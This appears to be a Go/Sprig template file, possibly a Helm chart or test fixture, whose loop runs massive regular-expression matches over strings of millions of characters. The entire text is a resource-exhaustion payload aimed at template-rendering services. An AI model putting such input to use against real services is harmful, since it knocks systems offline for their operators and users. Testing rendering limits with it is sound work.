{{ range until 1000 }}a{{ . }}: {{ regexMatch (repeat 900 "(a*){1,1}|") (repeat (add 8000000 . | int) "b" | print "c") }}{{ regexFindAll "(.{1000})*z" (repeat 1000000 "a") -1 }}
{{ end }}
